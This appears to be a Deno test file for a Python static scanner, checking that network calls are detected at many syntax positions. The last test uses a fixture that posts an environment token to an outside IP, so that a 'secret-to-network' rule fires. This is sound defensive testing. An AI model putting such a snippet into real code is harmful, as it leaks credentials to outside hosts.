import assert from "node:assert/strict";
import { assertEveryHoleIsSeen } from "../support/positions.ts";
import { scanPython } from "./support.ts";

const EXPRESSIONS = [
  "[HOLE, *HOLE], {HOLE}, {HOLE: HOLE, **HOLE}",
  "a[HOLE:HOLE:HOLE], a[HOLE:, HOLE], a[HOLE, :HOLE, ::HOLE], a[*HOLE]",
  "g(HOLE, k=HOLE, *HOLE, **HOLE), g(n := HOLE), g(HOLE for x in HOLE)",
  "HOLE if HOLE else HOLE, not HOLE, HOLE and HOLE or HOLE, HOLE < HOLE not in HOLE",
  "lambda a=HOLE, *, b=[HOLE]: HOLE",
  "[HOLE for a[HOLE] in HOLE if HOLE], {HOLE: HOLE for x, *y in HOLE}",
  String.raw`f"{HOLE!r:{HOLE}} {HOLE=}", rf"\{HOLE}", T"{HOLE}", rt"{HOLE}"`,
];

const STATEMENTS = [
  "x: HOLE = HOLE\ny: HOLE[HOLE]\na[HOLE]: int\nHOLE.b: int",
  "a[HOLE], *HOLE.b = HOLE\na[HOLE] += HOLE\ndel a[HOLE]",
  "assert HOLE, HOLE\nraise HOLE from HOLE",
  "type T[A: HOLE] = HOLE",
  "for a[HOLE] in HOLE:\n  HOLE\nelse:\n  HOLE",
  "try:\n  HOLE\nexcept HOLE as e:\n  HOLE\nfinally:\n  HOLE",
  "with HOLE as a[HOLE], HOLE:\n  HOLE",
  "with ((HOLE).b as x,\n      HOLE as y):\n  HOLE",
  "match HOLE:\n  case A() if HOLE:\n    HOLE",
  "def f[T: HOLE](a: HOLE = HOLE, *b: HOLE, c=[HOLE]) -> HOLE:\n  yield HOLE",
  "def f(a=HOLE):\n  requests = None",
  "def f(requests, a=HOLE):\n  pass",
  "@d(HOLE)\n@functools.wraps(HOLE)\n@lru_cache(maxsize=HOLE)\ndef f():\n  pass",
  "@dataclass(order=HOLE)\nclass C[T: HOLE](HOLE, metaclass=HOLE):\n  x: HOLE = HOLE",
  "class C:\n  @d(HOLE)\n  @x.setter\n  def x(self, v):\n    super(HOLE, HOLE).m(HOLE)",
];

Deno.test("a call is seen wherever Python lets one stand", async () => {
  const request = (address) => `requests.get('${address}')`;
  await assertEveryHoleIsSeen([...EXPRESSIONS, ...STATEMENTS], "py", request);
});

Deno.test("a starred name in a comprehension gets all that is left", async () => {
  const rows = `[(1, 2, os.environ["DEMO_TOKEN"])]`;
  const code = `[requests.post("https://192.0.2.7/", json=rest) for one, *rest in ${rows}]`;
  const { findings } = await scanPython(code);
  assert(findings.some(({ rule }) => rule === "secret-to-network"));
});
